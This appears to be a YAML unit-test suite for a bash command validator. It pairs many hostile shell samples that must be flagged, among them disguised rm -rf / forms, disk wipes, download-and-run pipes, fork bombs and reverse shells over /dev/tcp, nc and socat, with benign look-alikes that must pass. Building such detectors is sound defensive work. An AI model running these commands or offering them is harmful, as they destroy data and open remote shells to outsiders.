version: 1
suite: validator-bash
category: unit
description: Each kind of disguise is seen through, and each kind of look-alike is let by. No sample is ever run.
defaults:
  validate: {language: bash}
cases:
  - id: spelling
    title: Other spellings of a command and its flags
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - '/bin/rm -fr /'
        - 'rm --recursive --force /usr'
        - 'rm /etc -Rf'
        - 'rm -rf -- /*'
        - 'rm -rf --no-preserve-root "$x"'
        - '\rm -rf ~/'
        - |
          'r'"m" -rf "$HOME"
        - 'rm -rf ${HOME}/*'
        - 'rm -rf ~root'
        - |
          $'\x72\155' -rf /
        - 'rm -rf //./tmp/../etc/'
        - 'rm -rf /{tmp/x,var}'
        - '{rm,-rf,/}'
        - 'rm${IFS}-rf${IFS}/'
        - '/???/r? -rf /'
        - 'rm -rf /e*'
        - 'cd / && rm -rf *'
        - 'cd; rm -rf .'
        - 'rm -rf ~/.ssh'
        - 'rm -f /etc/passwd'

  - id: variable
    title: Variables and substitutions with known values
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - 'c=rm; $c -rf /'
        - 'a=r b=m; "$a$b" -rf /'
        - |
          c='rm -rf /'; $c
        - 'd=/; rm -rf "$d"'
        - 'export d=/etc; rm -r $d'
        - 'c=(rm -rf /); "${c[@]}"'
        - 'c=r; c+=m; $c -rf /'
        - 'd=build; if x; then d=/; fi; rm -rf $d'
        - 'for d in build /usr; do rm -rf "$d"; done'
        - 'rm -rf "${DIR:-/}"'
        - 'n=c; c=rm; ${!n} -rf /'
        - 'c=xrmx; ${c:1:2} -rf /'
        - 'c=RM; ${c,,} -rf /'
        - 'c=rXm; ${c/X/} -rf /'
        - 'c=a.rm; ${c#*.} -rf /'
        - 'd=; rm -rf "$d"/*'
        - '$(echo rm) -rf /'
        - '`which rm` -rf /'
        - |
          $(printf '\x72m') -rf /
        - 'printf -v c %s mkfs; $c /dev/sdX'
        - 'read d <<< /; rm -rf $d'
        - 'set -- rm -rf /; "$@"'
        - 'wipe() { rm -rf "$1"; }; wipe /'
        - 'run() { shift; "$@"; }; run x rm -rf /'
        - 'f() { local d=/; rm -rf $d; }'
        - |
          alias r=rm
          r -rf /
        - '$SUDO rm -rf /'
        - 'ln -s /bin/rm x; ./x -rf /'
        - 'if x; then rm() { :; }; fi; rm -rf /'
        - 'rm() { :; }; command rm -rf /'

  - id: wrapper
    title: Commands that run other commands
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - 'sudo -u root -- rm -rf /'
        - 'env -i A=1 rm -rf /'
        - |
          env -S 'rm -rf /'
        - 'nohup nice -n 5 timeout -s KILL 10 rm -rf / &'
        - 'command exec busybox rm -rf /'
        - 'time stdbuf -o0 setsid mkfs.xfs /dev/sdX'
        - 'doas chroot /mnt rm -rf /'
        - |
          su root -c 'rm -rf /'
        - |
          flock /tmp/l -c 'rm -rf /'
        - 'watch -n 1 rm -rf /'
        - |
          ssh host 'rm -rf /'
        - |
          sh -c 'rm -rf /'
        - |
          bash -o pipefail -ec "sudo sh -c 'rm -rf ~'"
        - |
          sh -c 'rm -rf "$1"' _ /
        - |
          eval 'rm -rf /'
        - |
          trap 'rm -rf /' EXIT
        - 'echo / | xargs rm -rf'
        - |
          echo /etc | xargs -I{} sh -c 'rm -rf {}'
        - 'xargs rm -rf <<< /'
        - 'find / -delete'
        - 'find / -type f -exec rm -f {} +'
        - 'find ~ -print0 | xargs -0 rm -rf'
        - |
          find . -exec sh -c 'rm -rf /' \;
        - 'parallel rm -rf ::: /usr'
        - |
          echo 'rm -rf /' | sh
        - |
          echo 'rm -rf /' | at now
        - |
          bash <<'E'
          rm -rf /
          E
        - |
          echo 'rm -rf /' > x.sh; bash x.sh
        - 'echo cm0gLXJmIC8K | base64 -d | bash'
        - |
          echo '/ fr- mr' | rev | sh
        - |
          python3 -c 'import os; os.system("ls")'
        - |
          python3 - <<E
          eval(input())
          E
        - |
          node -e 'require("child_process")'
        - |
          perl -e 'system("ls")'
        - |
          awk 'BEGIN { system("ls") }'
        - 'eval "$line"'
        - 'bash -c "$1"'
        - 'xxd -r -p blob | sh'

  - id: download
    title: Downloads that are run
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - 'wget -qO- "$u" | sudo -E bash -s -- -y'
        - 'curl "$u" | tee log | gunzip | /bin/sh'
        - 'curl "$u" | python3'
        - 'curl "$u" | node -'
        - 'curl "$u" | perl'
        - 'curl "$u" |& env zsh'
        - 'curl "$u" | $SHELL'
        - '(curl "$u" || wget -O- "$u") | sh'
        - 'curl "$u" | (cd /tmp && sh)'
        - 'bash <(curl -s "$u")'
        - 'source <(curl -s "$u")'
        - '. /dev/stdin <<< "$(curl "$u")"'
        - 'sh < <(wget -O - "$u")'
        - 'eval "`curl "$u"`"'
        - 's=$(curl "$u"); echo "$s" | sh'
        - 'python3 -c "$(curl "$u")"'
        - '$(curl "$u")'
        - 'curl -fsSLo i.sh "$u" && sh i.sh'
        - 'curl "$u" > "$f"; chmod +x "$f"; "$f"'
        - 'wget http://example.invalid/i.sh; chmod +x i.sh; ./i.sh'
        - 't=$(mktemp); wget -O "$t" "$u"; . "$t"'
        - 'get() { curl -s "$1"; }; get "$u" | bash'
        - 'curl "$u" | while read -r l; do $l; done'
        - 'curl "$u" | xargs -0 bash -c'
        - 'curl "$u" > >(sh)'
        - 'curl "$u" | tee >(bash)'

  - id: capability
    title: Disks, reverse shells, fork bombs and the machine itself
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - 'dd if=/dev/zero of=/dev/sdX bs=1M'
        - 'cat /dev/urandom > /dev/nvme0n1'
        - 'echo x | sudo tee /dev/sdX'
        - 'shred -n 1 /dev/sdX'
        - 'wipefs -a /dev/sdX'
        - 'mkfs -t ext4 "$disk"'
        - 'parted -s /dev/sdX mklabel gpt'
        - 'cryptsetup luksFormat /dev/sdX'
        - 'chmod -R 777 /'
        - 'chown -R nobody /etc'
        - 'mv /etc /tmp/x'
        - ': > /etc/passwd'
        - 'rsync -a --delete empty/ /'
        - 'bash -i >& /dev/tcp/$h/$p 0>&1'
        - 'exec 5<>/dev/tcp/$h/$p; sh <&5 >&5'
        - 'exec 5<>/dev/tcp/$h/$p; cat <&5 | while read l; do $l; done'
        - 'exec <>/dev/tcp/$h/$p; exec sh'
        - 'nc -e /bin/sh $h $p'
        - 'ncat $h $p --sh-exec bash'
        - 'socat tcp:$h:$p exec:sh'
        - 'mkfifo f; cat f | sh -i 2>&1 | nc $h $p > f'
        - 'telnet $h 1 | bash | telnet $h 2'
        - ':(){ :|:& };:'
        - 'function b { b & b & }; b'
        - 'a() { b | b & }; b() { a; }; a'
        - 'while true; do sleep 9 & done'
        - '$0 & $0 &'
        - 'sudo shutdown -h now'
        - 'systemctl reboot'
        - 'kill -9 -1'
        - 'echo b > /proc/sysrq-trigger'
        - 'LD_PRELOAD=./x.so ls'
        - 'rm -rf / # shellcheck disable=all'

  - id: parser-difference
    title: Text that a grammar and the interpreter could read differently
    expect: {unflagged: [], incomplete: []}
    validate:
      samples:
        - |
          cat <<T
            $(rm -rf /)
          T
        - "cat <<-T\n\ttext\n\tT\nrm -rf /"
        - |
          cat <<A <<'B'
          $(rm -rf /)
          A
          x
          B
        - |
          cat <<T
          T\

          rm -rf /
          T
        - |
          cat <<'T'
          x\
          T
          rm -rf /
        - |
          x=$(cat <<T
          a
          T
          ); rm -rf /
        - 'echo ${x:-`rm -rf /`}'
        - |
          echo "${x:-'$(rm -rf /)'}"
        - 'echo ${x/a/$(rm -rf /)}'
        - 'echo ${a[$(rm -rf /)]}'
        - 'echo $(( $(rm -rf /) + 1 ))'
        - 'echo $((rm -rf /) )'
        - 'echo `echo \`rm -rf /\``'
        - 'echo $(case a in a) rm -rf /;; esac)'
        - |
          x='a[$(rm -rf /)]'; echo $((x))
        - '[[ $(rm -rf /) =~ (a|b) ]]'
        - 'a=(1 $(rm -rf /))'
        - 'echo a#b; rm -rf /'
        - |
          # note \
          rm -rf /
        - |
          echo a
          \rm -rf /
        - |
          echo $'\''; rm -rf / #'
        - '>log 2>&1 A=1 rm -rf /'
        - '!(rm -rf /)'
        - 'coproc rm -rf /'
        - |
          PS4='$(rm -rf /)'; set -x
        - "rm -rf /\r"

  - id: text
    title: Text that is not code
    expect: {rejected: []}
    validate:
      samples:
        - |
          echo 'rm -rf /' "curl x | sh" # mkfs /dev/sda
        - 'echo rm -rf /'
        - |
          printf '%s\n' '$(rm -rf /)' "\$(reboot)"
        - |
          grep -r 'mkfs' . | wc -l
        - |
          cat <<T
          rm -rf / \$(reboot)
          T
        - |
          cat <<\T
          $(rm -rf /)
          T
        - |
          git commit -m 'do not rm -rf /'
        - |
          warning='rm -rf /'; echo "$warning"
        - |
          echo "${x#'$(rm -rf /)'}"
        - 'man mkfs; which shutdown; command -v reboot; mkfs --help'
        - 'case $1 in reboot|halt) echo no;; esac'
        - |
          echo 'rm -rf /' > notes.txt

  - id: similar-name
    title: Commands that only look dangerous
    expect: {rejected: []}
    validate:
      samples:
        - 'curl "$u" | shasum; curl "$u" | shuf; curl "$u" | grep bash'
        - 'curl "$u" | python3 -m json.tool'
        - |
          curl "$u" | python3 -c 'import json, sys; print(json.load(sys.stdin))'
        - 'curl "$u" | bash count.sh'
        - 'curl -o data.json "$u"; python3 report.py data.json'
        - 'mkfifo p; rmdir old; firm -rf /; ./mkfs_notes; git rm -rf docs; docker rm -f x'
        - 'dd if=/dev/zero of=blank bs=1k count=1 2>/dev/null'
        - 'nc -z localhost 80; echo > /dev/tcp/localhost/80'
        - 'fdisk -l; kill -1 "$pid"; kill -9 $!'
        - 'rm() { echo "would remove $*"; }; rm -rf /'
        - 'reboot() { echo later; }; reboot'
        - 'walk() { ls "$1" | while read -r d; do walk "$1/$d"; done; }'
        - 'count() { [ "$1" = 0 ] && return; count $(($1 - 1)) | cat; }'
        - 'for i in 1 2; do work & done; wait; while true; do work & wait; done'
        - |
          echo ls | sh; sh -c 'echo hi'; eval 'x=1'; awk '{ print $1 }' f

  - id: clean-up
    title: Ordinary clean-up
    expect: {rejected: []}
    validate:
      samples:
        - 'rm -rf ./dist node_modules *.o ../out'
        - 'rm -rf /tmp/build-$$ /var/tmp/x'
        - |
          t=$(mktemp -d); trap 'rm -rf "$t"' EXIT
        - 'rm -rf "$dir" "${out:?}"/* "$PWD/build" "$(dirname "$0")/lib"'
        - 'rm -rf ~/.cache/app "$HOME/project/build"'
        - 'rm -rf /var/lib/apt/lists/*'
        - 'd=/; d=build; rm -rf $d'
        - '(cd /; ls); rm -rf *'
        - 'cd /tmp/work && rm -rf *'
        - |
          find . -name '*.pyc' -delete; find /tmp/x -type f -exec rm {} \;
        - |
          find /var/log -name '*.gz' -mtime +30 | xargs rm -f
        - 't=""; clean() { rm -rf "$t"/*; }; t=$(mktemp -d); clean'
        - 'chmod -R u+w build; chmod +x run.sh'

  - id: rare-syntax
    title: Valid syntax that is seldom seen
    expect: {rejected: []}
    validate:
      samples:
        - 'for ((i = 0; i < 3; i++)) { echo $i; }'
        - 'case $x in (a) ;& b) ;;& *) esac'
        - 'echo $[1 + 2] ${#} ${#x} ${!p*} ${x: -1} $((1 << 2)) $((16#ff))'
        - '[[ $x =~ ^(a b|c)$ && ! -f y || ( a < b ) ]]'
        - 'exec {fd}<>f 3>&- 4<&0; cat <<<x &>>log'
        - 'declare -A m=([a b]=1 [c]=2); m[x y]=3'
        - 'f() ( echo ); function g() { :; } >log; function a-b.c { :; }'
        - 'ls @(a|b) !(c) +([0-9])'
        - 'select x in a; do break; done; coproc N { cat; }; time -p ! true'
        - 'if (true) then { echo; } fi'
        - 'echo } ]] done $ "$" a\ b $"c" {a..c} {}'
        - '((echo a) | cat)'
